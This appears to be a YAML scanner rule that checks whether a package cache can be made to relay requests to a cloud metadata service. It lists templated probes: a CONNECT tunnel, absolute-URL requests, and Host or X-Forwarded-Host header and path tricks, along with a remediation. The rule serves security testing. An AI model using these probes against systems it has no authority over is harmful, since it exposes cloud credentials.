title: A package cache reaches the cloud metadata service
severity: critical
tries: >-
  Asks each cache for the metadata index by absolute URL, through a tunnel, by the Host and
  X-Forwarded-Host headers, and with the address in the path. A session is asked for only through
  the tunnel, since a PUT could write to the cache. The login in auth is sent, if there is one.
  Alibaba's hardened mode looks closed behind a cache that relays only GET.
matters: A cache stands outside the sandbox's firewall, and its machine often has a role of its own.
fix: Name each upstream in the cache's config, and firewall the cache so that it reaches nothing else.
follows: cache.absolute-url
references:
  - https://github.com/sameersbn/docker-apt-cacher-ng/issues/6
  - https://www.squid-cache.org/Doc/config/acl/
attack: T1552.005
targets: metadata-relays
x-get: &get { where: { method: GET }, do: http, to: "{cacheOrigin}" }
# The rarer routes are not taken to a service that limits its requests.
x-rare: &rare { where: { method: GET, rate: free }, do: http, to: "{cacheOrigin}" }
attempts:
  - where: { scheme: http }
    do: http
    to: "{cacheOrigin}"
    method: CONNECT
    target: "{authority}"
    headers: { Host: "{authority}" }
    tunnel: "{message}"
  - { <<: *get, target: "{url}{path}", headers: { Host: "{server}" } }
  - { <<: *get, target: "{cacheBase}{base}{path}", headers: { Host: "{server}" } }
  - { <<: *get, target: "{cacheBase}/{server}{base}{path}" }
  - { <<: *rare, target: "{base}{path}", headers: { Host: "{server}" } }
  - { <<: *rare, target: "{cacheBase}{base}{path}", headers: { X-Forwarded-Host: "{server}" } }
  - { <<: *rare, target: "{cacheBase}/{url}{path}" }
